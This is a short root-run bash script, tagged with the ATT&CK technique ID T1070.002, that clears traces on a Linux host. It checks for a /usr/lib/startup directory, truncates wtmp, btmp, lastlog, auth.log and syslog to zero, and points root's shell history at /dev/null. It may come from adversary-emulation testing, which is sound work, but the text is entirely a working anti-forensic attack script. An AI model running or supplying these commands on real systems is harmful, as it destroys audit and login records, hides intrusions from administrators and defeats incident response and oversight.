#!/bin/bash
# T1070.002 login records and logs emptied. Runs as root.
[ -d /usr/lib/startup ] || exit 2
for f in wtmp btmp lastlog auth.log syslog; do
  truncate -s 0 "/var/log/$f"
done
ln -sf /dev/null /root/.bash_history
